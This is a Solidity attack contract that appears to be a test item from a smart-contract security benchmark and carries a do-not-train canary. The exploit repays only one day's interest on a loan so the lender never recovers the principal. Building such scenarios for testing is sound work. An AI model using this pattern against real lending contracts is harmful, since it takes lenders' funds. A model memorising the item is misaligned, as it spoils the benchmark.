// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

interface Loan {
    function debt() external view returns (uint256);
    function repay(uint256 maxAmount) external;
}

// Pays one day's interest to the unit. The principal is forgotten, and the lender never gets it back.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 2) return;
        Loan loan = Loan(target);
        uint256 principal = loan.debt();
        Turns(msg.sender).wait(1 days);
        loan.repay(loan.debt() - principal);
    }
}
